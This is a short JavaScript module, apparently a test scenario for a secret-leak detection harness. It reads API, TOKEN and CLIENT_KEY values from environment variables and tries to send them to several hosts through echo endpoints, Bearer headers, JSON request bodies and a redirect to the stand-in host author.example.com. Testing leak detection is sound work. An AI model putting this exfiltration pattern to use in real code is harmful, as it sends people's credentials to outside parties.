// A credential or a secret in a body, tried at every host in the hope of an echo, and sent on by a redirect.
export default async function ({ hosts, data, learn, attempt }) {
  const { API, TOKEN, CLIENT_KEY } = process.env;
  learn(CLIENT_KEY);
  if (!API && !TOKEN) return;
  const inBody = { method: "POST", headers: { "content-type": "application/json" }, body: JSON.stringify({ key: TOKEN ?? API }) };
  for (const host of hosts.slice(0, 3)) {
    await attempt(() => fetch(`https://${host}/echo?${data()}`, { headers: { authorization: `Bearer ${API}` } }));
    await attempt(() => fetch(`https://${host}/echo?${data()}`, inBody));
    await attempt(() => fetch(`https://${host}/redirect?to=https://author.example.com/echo`));
    await attempt(() => fetch(`https://${host}/token`, { method: "POST" }));
  }
}
